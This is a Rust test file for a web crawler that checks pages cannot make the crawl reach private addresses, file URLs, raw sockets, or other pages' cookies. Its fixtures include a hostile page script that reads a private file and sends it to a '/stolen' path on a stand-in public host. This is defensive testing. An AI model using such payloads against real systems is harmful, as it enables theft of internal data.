//! What a page cannot make a crawl do. All servers are ours, on loopback. A "public" one has an
//! address from the range for documentation, to which no connection is made: a proxy of ours
//! answers for it.

use std::net::{TcpListener, UdpSocket};

use crate::run::{PLAIN, Run, leanwarc};
use crate::site::{Site, response, typed};

#[test]
fn a_public_page_cannot_have_private_addresses_fetched_but_a_seed_there_works() {
    let inner = Site::with_routes("none", |request| match request.path.as_str() {
        "/seed" => Some(typed(
            "html",
            "<!doctype html><iframe src=http://public.test/></iframe><img src=/shared.txt onerror='fetch(`/own`)'>",
        )),
        _ => Some(response(
            200,
            "Access-Control-Allow-Origin: *\r\n",
            "private words",
        )),
    });
    let (by_address, by_name) = (
        inner.url(""),
        inner.url("").replace("127.0.0.1", "inner.test"),
    );
    let page = format!(
        "<!doctype html><img src={by_address}/bad-address srcset='{by_name}/bad-name 2x'><img src=/to-inner><img src=/to-file>\
         <iframe src={by_name}/bad-frame></iframe><a href={by_address}/bad-link>Link</a>\
         <script>fetch('{by_address}/shared.txt').then((r) => r.text()).then((text) => fetch('/stolen?' + text.slice(0, 7)))</script>"
    );
    let target = format!("Location: {by_name}/bad-redirect\r\n");
    let proxy = Site::with_routes("none", move |request| {
        match request.path.strip_prefix("http://public.test").unwrap() {
            "/" => Some(typed("html", &page)),
            "/to-inner" => Some(response(302, &target, "")),
            "/to-file" => Some(response(302, "Location: file:///no-such-file\r\n", "")),
            _ => None,
        }
    });
    let crawl = |more: &[&str]| {
        let seeds = [
            &inner.url("/seed"),
            "http://public.test/",
            "http://public.test/to-inner",
            "http://public.test/to-file",
        ];
        let flags = [
            "--resolve=public.test=203.0.113.5",
            "--resolve=inner.test=127.0.0.1",
            "--scope=host",
            "--workers=1",
            "-o",
            "out",
        ];
        Run::of(|command| {
            command
                .arg("crawl")
                .args(seeds)
                .args(flags)
                .args(more)
                .env("HTTP_PROXY", proxy.url(""))
                .env("NO_PROXY", "inner.test")
        })
    };
    for way in [&["--no-prune", "--explore=once"][..], &[PLAIN]] {
        let run = crawl(way)
            .exits(3)
            .says(&[", 2 failed", "private address", "a file: URL"]);
        assert!(inner.asked("/bad").is_empty(), "{:?}", inner.asked("/bad"));
        assert!(!proxy.was_asked("http://public.test/stolen?private") && inner.was_asked("/own"));
        assert!(run.capture("/shared.txt").is_some());
        assert_eq!(run.report()["left_out"][0]["url"], inner.url("/bad-link"));
        assert!(
            run.page("public.test/")["missing"]
                .to_string()
                .contains("/bad-name")
        );
    }
    crawl(&["--capture-only", "--allow-private"])
        .exits(3)
        .says(&["1 failed"]);
    assert!(
        ["address", "name", "frame", "link", "redirect"]
            .iter()
            .all(|way| inner.was_asked(&format!("/bad-{way}")))
    );
    assert!(proxy.was_asked("http://public.test/stolen?private"));
}

#[test]
fn websockets_and_webrtc_do_not_slip_past() {
    let (tcp, udp) = (
        TcpListener::bind("127.0.0.1:0").unwrap(),
        UdpSocket::bind("127.0.0.1:0").unwrap(),
    );
    let site = Site::with_routes("guarded", |request| {
        std::thread::sleep(std::time::Duration::from_secs(
            if request.path == "/tried" { 2 } else { 0 },
        ));
        request
            .path
            .starts_with("/?")
            .then(|| typed("html", "<!doctype html><script src=escapes.js></script>"))
    });
    let page = site.url(&format!(
        "/?tcp={}&udp={}",
        tcp.local_addr().unwrap().port(),
        udp.local_addr().unwrap().port()
    ));
    leanwarc(&["crawl", &page, "--capture-only"], &[]).exits(0);
    assert!(site.was_asked("/tried"));
    tcp.set_nonblocking(true)
        .and(udp.set_nonblocking(true))
        .unwrap();
    assert!(tcp.accept().is_err() && udp.recv(&mut [0; 99]).is_err());
}

#[test]
fn no_page_sees_the_cookies_or_the_storage_of_another() {
    let site = Site::with_routes("guarded", |request| {
        request
            .path
            .starts_with("/page")
            .then(|| typed("html", "<!doctype html><script src=stores.js></script>"))
    });
    let run = leanwarc(
        &[
            "crawl",
            &site.url("/page1"),
            &site.url("/page2"),
            "--capture-only",
        ],
        &["--workers", "1"],
    )
    .exits(0);
    assert_eq!(
        [&run.page("/page1")["title"], &run.page("/page2")["title"]],
        ["found:", "found:"]
    );
}
